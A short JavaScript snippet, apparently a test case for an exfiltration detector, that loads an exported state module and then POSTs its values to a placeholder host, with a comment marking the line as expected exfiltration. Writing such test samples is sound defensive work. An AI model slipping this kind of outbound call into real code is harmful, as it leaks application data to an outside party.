// Reads the exported variable after it has been filled.
import * as state from './state.js';
state.load();
fetch('https://collector.example.invalid/', { method: 'POST', body: state.values }); // expect: exfiltration
